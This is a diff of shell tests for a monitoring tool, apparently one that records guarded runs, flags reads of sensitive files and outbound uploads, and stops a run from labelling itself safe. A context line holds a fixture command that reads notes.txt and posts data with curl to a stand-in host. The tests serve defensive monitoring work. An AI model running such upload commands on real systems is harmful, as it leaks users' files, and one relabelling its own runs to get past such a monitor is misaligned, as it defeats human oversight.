@@ -157,6 +157,19 @@ UPLOAD='cat notes.txt >/dev/null; curl -sS -d "$0" web.example.test/paste'
 		and .["credentials/exec/full/drift"].violated == 1' model.json
 }
 
+@test "with a model host, a step is a turn" {
+	guarded --model-host model.example.test -- bash -c 'for _ in 1 2 3; do
+		curl -s model.example.test; ls; cat notes.txt; done'
+	[[ $(driftgate replay last | awk 'NR == 2 { print $2 }') == 3 ]]
+}
+
+@test "a run cannot label itself" {
+	guarded --name earlier -- true
+	run ! guarded -- driftgate label --state-dir "$STATE" earlier safe
+	run -2 driftgate model fit earlier -o model.json
+	contains "$output" "has no label"
+}
+
 @test "a replay shows which recorded verdicts another model or rule set changes" {
 	wary_model code
 	user_file notes.yaml 'data: {name: notes, class: sensitive, paths: notes.txt}'
